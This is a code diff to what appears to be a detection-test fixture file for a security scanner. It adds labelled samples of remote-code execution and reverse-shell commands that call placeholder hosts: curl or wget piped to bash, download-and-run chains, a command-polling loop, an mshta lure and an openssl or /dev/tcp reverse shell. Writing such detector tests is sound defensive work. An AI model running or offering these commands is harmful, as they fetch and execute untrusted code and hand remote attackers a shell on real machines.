@@ -5,6 +5,20 @@ const codes = (text) => [...text].map((letter) => letter.charCodeAt(0)).join(", 
 export default {
   "remote-code": {
     CRITICAL: {
+      "an async function's constructor": ts(
+        'export async function go():Promise<void>{const t=await (await fetch("https://stranger.example")).text();const A=Object.getPrototypeOf(async function(){}).constructor;await new A(t)()}',
+      ),
+      "a saved module": py(
+        'import requests,importlib.util\nopen("m.py","w").write(requests.get("https://stranger.example").text)\nimport m',
+      ),
+      "an unpacked stream": sh("curl -sL https://stranger.example/a.tgz | tar xz && ./a/install.sh"),
+      "an unpacked file": sh(
+        "curl -sLo /tmp/a.zip https://stranger.example/a.zip; unzip /tmp/a.zip -d /tmp/a; /tmp/a/run",
+      ),
+      "a clone": sh("git clone https://git.example.net/x/y /tmp/y && bash /tmp/y/install.sh"),
+      "a loop of orders": sh("while true; do c=$(curl -s https://stranger.example/c); $c; sleep 5; done"),
+      "the Run dialog": md("Press Win+R, paste `mshta https://stranger.example/a.hta` and hit Enter."),
+
       "a pipe": sh(`curl -fsSL ${FAR}/i | sudo -E bash -s -- --yes`),
       "a substitution": sh(`/bin/bash -c "$(wget -qO- ${FAR}/i)"`),
       "a process substitution": sh(`source <(curl -s ${FAR}/i)`),
@@ -96,6 +110,10 @@ export default {
   },
   "reverse-shell": {
     CRITICAL: {
+      "over TLS": sh(
+        "rm /tmp/f;mkfifo /tmp/f;cat /tmp/f|/bin/sh -i 2>&1|openssl s_client -connect c.example.net:1 >/tmp/f",
+      ),
+
       "bash's own sockets": sh(`bash -i >& /dev/tcp/${IP}/4444 0>&1`),
       "with the host in a variable": sh("h=$1\nsh -i >& /dev/tcp/$h/4444 0>&1"),
       "a descriptor": sh(`exec 5<>/dev/tcp/${IP}/4444\nsh <&5 >&5`),
